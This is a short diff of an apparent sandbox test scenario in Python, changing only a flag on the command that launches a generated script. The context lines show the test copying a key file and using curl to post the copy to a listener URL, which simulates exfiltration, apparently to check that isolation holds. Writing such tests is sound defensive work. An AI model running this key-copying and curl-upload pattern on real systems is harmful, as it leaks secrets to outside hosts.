@@ -57,7 +57,7 @@ class Limits(Scenario):
             f"    if i == 140_000: os.system('curl -s -d @copy {self.listener.url} >/dev/null')\n"
             "print(flush=True); input()\n",
         )
-        line = [*self.world.run_line(), "sh", "-c", f"cp {KEY} copy; exec python3 -IS flood.py"]
+        line = [*self.world.run_line("--observe"), "sh", "-c", f"cp {KEY} copy; exec python3 -IS flood.py"]
         with subprocess.Popen(line, cwd=PROJECT, text=True, stdin=-1, stdout=-1, stderr=subprocess.DEVNULL) as run:
             for how in signal.SIGSTOP, signal.SIGCONT:
                 run.stdout.readline()
